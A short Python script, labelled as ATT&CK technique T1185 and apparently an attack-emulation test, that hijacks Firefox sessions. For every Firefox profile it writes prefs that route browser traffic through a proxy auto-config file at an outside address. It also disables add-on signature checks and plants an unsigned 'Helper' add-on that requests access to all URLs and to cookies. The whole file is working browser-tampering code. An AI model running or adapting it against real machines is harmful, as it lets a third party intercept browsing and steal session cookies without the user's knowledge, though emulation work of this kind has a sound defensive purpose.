#!/usr/bin/env python3
# T1185: points the browser at a proxy and plants an empty add-on.
import sys
import zipfile
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for profile in (Path.home() / ".mozilla/firefox").glob("*.*/"):
    prefs = {
        "network.proxy.type": "2",
        "network.proxy.autoconfig_url": '"http://203.0.113.44/p.pac"',
        "xpinstall.signatures.required": "false",
    }
    (profile / "user.js").write_text("".join(f'user_pref("{k}", {v});\n' for k, v in prefs.items()))
    (profile / "extensions").mkdir(exist_ok=True)
    with zipfile.ZipFile(profile / "extensions/helper@addon.example.xpi", "w") as z:
        z.writestr("manifest.json", '{"name":"Helper","permissions":["<all_urls>","cookies"]}')
